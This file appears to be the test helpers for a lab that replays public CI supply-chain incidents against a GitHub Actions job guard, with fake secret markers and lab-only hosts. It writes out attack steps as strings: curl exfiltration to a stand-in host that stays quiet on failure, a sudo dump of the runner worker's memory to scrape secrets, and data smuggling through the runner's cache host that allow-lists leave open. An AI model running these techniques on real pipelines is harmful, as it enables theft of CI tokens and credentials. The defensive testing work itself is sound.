// Harmless parts for models of public incidents. A secret is a marker, and every host is the lab's.
import { guard, untilClean } from '../egress/guarded.js';
import { heapOf } from '../hosted/probes.js';
import { idle } from '../install/host-fixture.js';
import { scenario } from '../lab/events.js';
import { startLab } from '../lab/lab.js';
import { SANDBOX } from '../sandbox/steps.js';
import { GIT_ENV } from '../verify/fixture.js';

export const secret = (name) => `marker-${name}-secret`;
const MARKER = 'marker-([a-z]+)-secret';

export const STRANGER = 'https://denied.example.com';
export const REGISTRY = 'registry.example.com';

/** The README's settings for a public project, and for a release. */
export const USUAL = { 'allowed-endpoints': `@github ${REGISTRY}` };
export const RELEASE = { ...USUAL, 'trust-tier': 'privileged', 'fail-on-blocked': 'stop' };
export const sandbox = (flags) => `${SANDBOX} ${flags} {0}`;

/** A failed call does not fail the step, which would draw attention. */
export const send = (command, origin = STRANGER) =>
  `${command} | curl -s -m 10 --data-binary @- ${origin}/files/loot || true`;

// Root reads the stand-in worker through /proc, and its own user through the diagnostics socket.
const WORKER = '$(pgrep -x Runner.Worker)';
const AS_ROOT = `sudo -n sh -c 'grep " rw-p " /proc/$0/maps | while IFS="- " read from to _; do
  dd if=/proc/$0/mem bs=4096 skip=$((0x$from / 4096)) count=$(((0x$to - 0x$from) / 4096)); done' ${WORKER}`;
const markersIn = (command) => `{ ${command}; } 2>/dev/null | grep -aoE '${MARKER}' | sort -u`;
export const MEMORY = { 'with sudo': markersIn(AS_ROOT), 'without sudo': markersIn(heapOf(WORKER)) };

/** A `uses:` step, which no `shell:` reaches. */
export const action = (id, script, more) => ({
  id,
  uses: {
    main: `require('child_process').execFileSync('bash', ['-c', ${JSON.stringify(script)}], { stdio: 'inherit' })`,
  },
  ...more,
});

export const checkout = (ref = 'main') =>
  action(
    'checkout',
    `git init -q . && git fetch -q https://github.com/widgets.git ${ref} && git checkout -q FETCH_HEAD`,
  );

/** The secret of a later step, which until then only the worker holds. */
export const PUBLISH = { id: 'publish', run: 'true', env: { NPM_TOKEN: secret('publish') } };

// The cache is on one of the runner's own hosts, which every list leaves open.
const CACHE = 'https://results-receiver.actions.githubusercontent.com/files/cache';
export const saveCache = (folder) => `tar -c ${folder} | curl -fsS -T - ${CACHE}`;
export const RESTORE_CACHE = action('restore', `curl -fsS ${CACHE} | tar -x`);

export const publicEvent = (name, overrides) =>
  scenario(name, { visibility: 'public', hosted: true, ...overrides });

/** A job's steps, behind the guard if it has `inputs`. */
export const behind = (inputs, steps) => (inputs ? [guard(inputs), ...steps] : steps);

export function expectRefused(job, id) {
  expect(job.log).toContain(`jobguard: refused (${id})`);
  expect(job).toMatchObject({ started: ['guard:pre'], shutdown: true, leaked: [] });
}

/** One lab for the calling test file. */
export function useLab(options = { hosted: true }) {
  let lab;
  beforeAll(async () => {
    lab = await startLab(options);
    await lab.root('git init -q --bare /srv/git/widgets.git', { check: true });
  });
  afterAll(() => lab.stop());

  return {
    lab: () => lab,

    /** Makes `files` the whole of a branch, and gives its commit. */
    async push(branch, files) {
      const cwd = (await lab.root('mktemp -d')).stdout.trim();
      for (const [path, text] of Object.entries(files)) await lab.writeFile(`${cwd}/${path}`, text);
      const script = `git init -q; git add -A; git commit -qm change
        git push -qf /srv/git/widgets.git HEAD:refs/heads/${branch}; git rev-parse HEAD`;
      return (await lab.root(script, { cwd, env: GIT_ENV, check: true })).stdout.trim();
    },

    serve: (url, input) => lab.root(['curl', '-fsS', '-T', '-', url], { input, check: true }),

    /** The job's result, with `stored`: all that it sent, and `leaked`: the markers in that and in its public log. */
    async run(job) {
      // GitHub gives each job a new machine.
      if (options.hosted) await lab.root(['rm', '-rf', lab.runner.workspace()], { check: true });
      await lab.world.clear();
      const result = await lab.runJob(job);
      await (options.hosted ? untilClean(lab) : idle(lab));
      const stored = await lab.world.arrivals({ kind: 'file' });
      const seen = [result.log, ...stored.map(({ data }) => data)].join('\n');
      const names = [...seen.matchAll(new RegExp(MARKER, 'g'))].map(([, name]) => name);
      return { ...result, stored, leaked: [...new Set(names)].sort() };
    },
  };
}
